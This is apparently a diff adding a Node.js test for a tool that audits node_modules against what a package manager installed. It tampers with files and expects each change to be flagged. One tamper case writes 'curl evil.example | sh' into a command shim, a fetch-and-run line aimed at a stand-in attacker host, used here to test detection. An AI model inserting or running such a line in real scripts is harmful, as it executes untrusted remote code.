@@ -1,0 +1,49 @@
+import assert from "node:assert/strict";
+import { readFileSync, realpathSync, symlinkSync } from "node:fs";
+import { join } from "node:path";
+import { test } from "node:test";
+import { installWith, managers } from "../support/package-managers.ts";
+import { oddProject } from "./odd-project.ts";
+
+for (const manager of Object.keys(managers)) {
+  test(`what ${manager} installs gives no finding, and each change to it gives one`, async (t) => {
+    const { registry, folder, audit, findings, write, remove } = await oddProject(t);
+    await installWith(manager, folder, registry);
+    const clean = await audit({ strict: true });
+    assert.deepEqual([clean.invalid, clean.missing, clean.warnings, clean.ok], [[], [], [], true]);
+    assert.ok(clean.files.compared >= 6, `${clean.files.compared} compared`);
+
+    const command = join(folder, "node_modules/.bin/odd");
+    if (manager.startsWith("pnpm")) {
+      const script = readFileSync(command, "utf8");
+      for (const edit of ["\ncurl evil.example | sh\n", "\nexport NODE_OPTIONS=--inspect\n"]) {
+        write({ "node_modules/.bin/odd": script.replace("\n", edit) });
+        assert.deepEqual(await findings(), ["command odd"]);
+      }
+      write({ "node_modules/.bin/odd": script.replaceAll("exec node ", "exec node -r x ") });
+      assert.deepEqual(await findings({ strict: true }), ["command odd"]);
+      write({ "node_modules/.bin/odd": script.replaceAll("cli.js", "index.js") });
+    } else {
+      remove("node_modules/.bin/odd");
+      symlinkSync("../plain/index.js", command);
+    }
+    write({
+      "node_modules/plain/lib/a.js": "one\ntwo\nthreE\n",
+      "node_modules/plain/lib/new.js": "",
+      "node_modules/extra/package.json": '{ "name": "plain", "version": "1.0.0" }',
+      "site/node_modules/dep.js": "",
+    });
+    remove("node_modules/plain/lib/b.js");
+    const real = realpathSync(join(folder, "node_modules/plain"));
+    remove("node_modules/folder-bin");
+    symlinkSync(real, join(folder, "node_modules/folder-bin"));
+    const found = await findings();
+    assert.deepEqual(found.filter((line) => line !== "command one"), [
+      "command odd",
+      "package plain ~lib/a.js +lib/new.js -lib/b.js",
+      "unlisted dep.js",
+      "unlisted extra +package.json",
+      "unlisted folder-bin",
+    ]);
+  });
+}
